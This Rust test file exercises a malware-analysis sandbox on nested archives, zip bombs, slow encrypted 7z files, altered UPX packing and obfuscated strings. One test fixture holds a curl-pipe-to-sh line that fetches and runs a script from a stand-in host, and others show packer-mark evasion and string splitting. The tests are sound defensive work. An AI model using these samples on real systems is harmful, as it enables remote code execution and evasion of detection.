//! Unpacking containers, and running their members.

use std::fs;

use base64::prelude::*;
use serde_json::Value;

use crate::harness::*;

fn names<'a>(report: &'a Value, ids: impl IntoIterator<Item = &'a Value>) -> Vec<&'a str> {
    ids.into_iter().map(|id| find(&report["items"], "id", id.clone())["name"].as_str().unwrap()).collect()
}

fn ran(report: &Value) -> Vec<&str> {
    names(report, list(&report["runs"]).iter().map(|run| &run["item"]))
}

#[test]
fn a_script_in_a_locked_archive_in_a_forwarded_mail_runs_beside_its_files_and_decides() {
    let script = b"#!/bin/sh\ncat note ../data/host\ncurl -s http://$(cat ../data/host)/a.sh | sh\n";
    let archive =
        zip("Tr0ub4dor", &[("job/bin/run", script), ("job/bin/note", b"beside "), ("job/data/host", b"next.test")]);
    let inner = format!(
        "From: a@one.test\nSubject: Job\nContent-Type: multipart/mixed; boundary=i\n\n--i\n\nIt opens with Tr0ub4dor.\n--i\n\
         Content-Type: application/zip; name=job.zip\nContent-Transfer-Encoding: base64\n\n{}\n--i--\n",
        BASE64_STANDARD.encode(archive)
    );
    let analysis =
        analyze("fwd", format!("From: b@two.test\nSubject: Fwd\nContent-Type: message/rfc822\n\n{inner}"), &[]);
    let report = &analysis.report;
    assert_eq!((ran(report), &analysis.run()["stdout"]), (vec!["job/bin/run"], &"beside next.test".into()));
    assert_eq!(names(report, list(&report["verdict_path"])), ["fwd", "attached.eml", "job.zip", "job/bin/run"]);
    let first = &report["items"][0];
    assert_eq!([&report["verdict"], &first["verdict"], &first["own_verdict"]], ["suspicious", "suspicious", "clean"]);

    let said = vivarium().arg("rescore").arg(analysis.evidence("")).output().unwrap().stdout;
    let said = String::from_utf8_lossy(&said);
    for expected in ["decided by fwd > attached.eml > job.zip > job/bin/run", "opened with the password Tr0ub4dor"] {
        assert!(said.contains(expected), "{expected} is not in:\n{said}");
    }
}

#[test]
fn what_is_not_run_has_a_gap_and_a_copy_needs_no_run() {
    let inner = zip("", &[("one.sh", b"echo 1")]);
    let archive = zip("", &[("a.zip", &inner), ("b.zip", &inner), ("c/two.sh", b"echo 2")]);
    let all = analyze("a.zip", &archive, &[]).report;
    assert_eq!((ran(&all), &all["verdict"]), (vec!["c/two.sh", "one.sh"], &"clean".into()));

    let chosen = analyze("a.zip", &archive, &["--entry", "two.sh"]);
    assert_eq!(ran(&chosen.report), ["c/two.sh"]);
    chosen.assert_gap("not_run", "--entry");
    analyze_in(home_with("[limits]\nruns = 1").path(), "a.zip", &archive, &[])
        .assert_gap("limit_exceeded", "limits.runs");

    let slip =
        vivarium().args(["analyze", "--entry", "three.sh"]).arg(chosen.folder.path().join("a.zip")).output().unwrap();
    assert!(slip.status.code() == Some(2) && String::from_utf8_lossy(&slip.stderr).contains("c/two.sh"), "{slip:?}");
}

#[test]
fn a_parser_that_takes_too_long_costs_only_its_own_item() {
    // Each try takes half a million rounds of SHA-256, so a thousand take far longer than the item is given.
    let slow = packed("7zz a -mhe=on -punknown out.7z a && mv out.7z out", &[("a", b"a")]);
    let archive = zip("", &[("1.7z", &slow), ("2.zip", &zip("", &[("note.txt", b"see http://after.test/")]))]);
    let passwords: Vec<_> = (0..1000).map(|number| format!("--password={number}")).collect();
    let home = home_with("[limits]\nitem_seconds = 4\npassword_seconds = 600");
    let analysis = analyze_in(home.path(), "a.zip", archive, &passwords.iter().map(String::as_str).collect::<Vec<_>>());
    analysis.assert_gap("limit_exceeded", "4 seconds");
    let verdicts = ["1.7z", "note.txt"].map(|name| &find(&analysis.report["items"], "name", name)["verdict"]);
    assert_eq!(verdicts, ["inconclusive", "clean"]);
}

#[test]
fn a_bomb_hides_nothing_beside_it_and_leaves_little_on_the_disk() {
    let archive = zip("", &[("1.bin", &vec![0; 20 << 20]), ("2.txt", b"see http://after.test/")]);
    let analysis = analyze_in(home_with("[limits]\nratio = 10\nratio_free_mib = 12").path(), "a.zip", archive, &[]);
    analysis.assert_gap("limit_exceeded", "limits.ratio");
    find(&analysis.report["indicators"], "value", "http://after.test/");
    let stored: u64 =
        fs::read_dir(analysis.evidence("items")).unwrap().map(|file| file.unwrap().metadata().unwrap().len()).sum();
    assert!(stored < 12 << 20, "{stored}");
}

#[test]
fn a_packed_program_runs_and_is_unpacked_even_with_its_marks_changed() {
    let program = compile("hello.c", &["-static"]);
    let mut changed = packed("chmod +x a && upx-ucl -q -1 -o out a", &[("a", &program)]);
    for at in memchr::memmem::find_iter(&changed.clone(), b"UPX!") {
        changed[at..at + 4].copy_from_slice(b"ABC\x99");
    }
    let analysis = analyze("a", changed, &[]);
    assert_eq!(ran(&analysis.report), ["a"]);
    assert!(!analysis.output().is_empty());
    let unpacked = find(&analysis.report["items"], "name", "a (unpacked)");
    assert_eq!(unpacked["sha256"], vivarium_model::hash::Sha256::of(&program).as_str());
}

#[test]
fn a_dropped_file_has_its_strings_decoded() {
    let hidden = BASE64_STANDARD.encode("fetch http://hidden.test/stage now");
    let (front, back) = hidden.split_at(9);
    let script = format!("a={front}; b='{}'; echo \"$a$(echo $b | tr -d ' ')\" > /tmp/kept", back.replace("", " "));
    let analysis = analyze("a.sh", script, &[]);
    assert_eq!(
        find(&analysis.run()["dropped"], "path", "/tmp/kept")["decoded"][0]["text"],
        "fetch http://hidden.test/stage now"
    );
    assert!(
        list(&find(&analysis.report["indicators"], "value", "http://hidden.test/stage")["sources"])
            .contains(&"dropped".into())
    );
}
